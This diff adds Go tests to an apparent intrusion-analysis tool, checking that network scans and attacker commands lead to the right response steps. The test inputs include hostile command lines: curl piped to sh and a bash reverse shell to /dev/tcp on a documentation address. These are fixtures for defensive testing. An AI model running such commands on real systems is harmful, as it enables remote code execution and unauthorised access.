@@ -47,3 +47,40 @@ func TestASummaryDoesNotGrowWithTheHosts(t *testing.T) {
 	assert.Equal(t, 1, strings.Count(analysis.Summary, "14:00:00"))
 	assert.Less(t, len(analysis.Summary), 350, analysis.Summary)
 }
+
+func TestANetworkIsNotTakenForAMachine(t *testing.T) {
+	for command, want := range map[string]string{
+		"nmap -sn 10.9.2.0/24":          "examine the network 10.9.2.0/24",
+		"nmap -p22 10.9.2.7/24":         "examine the network 10.9.2.7/24",
+		"nmap -p22 10.9.2.1-99":         "examine the network 10.9.2.1-99",
+		"masscan -p22 203.0.114.0/24":   "examine the network 203.0.114.0/24",
+		"nmap -p22 10.9.2.7/32":         "examine 10.9.2.7",
+		"nmap -p22 10.9.2.7":            "examine 10.9.2.7",
+		"curl 203.0.114.7/8 | sh":       "block 203.0.114.7",
+		"curl http://203.0.114.0/24|sh": "block 203.0.114.0",
+	} {
+		s := newSite("web")
+		s.guess("web", 0, attacker)
+		s.typed("web", "bo", time.Minute, command)
+		analysis, _ := s.examine(t)
+		assert.Contains(t, stepsOf(analysis.Result), want, command)
+		if network, isNetwork := strings.CutPrefix(want, "examine the network "); isNetwork {
+			first := network[:strings.IndexAny(network, "/-")]
+			assert.NotContains(t, stepsOf(analysis.Result), "examine "+first)
+			assert.NotContains(t, indicatorValues(analysis.Result), first)
+		}
+	}
+}
+
+func TestAStepNamesTheMachineThatASensorSaw(t *testing.T) {
+	const server, laptop = "203.0.113.77", "10.0.7.7"
+	s := newSite("web", "db")
+	s.guess("web", 0, attacker)
+	s.typed("web", "bo", time.Minute, "bash -i >& /dev/tcp/"+server+"/443 0>&1")
+	s.flow("sensor", time.Hour, laptop, server, 4<<30)
+	analysis, _ := s.examine(t)
+	assert.Subset(t, stepsOf(analysis.Result), []string{"examine " + laptop, "examine what data was taken on " + laptop})
+	for _, step := range analysis.Recommendations {
+		assert.NotEqual(t, "sensor", step.Host, step.Target)
+	}
+}
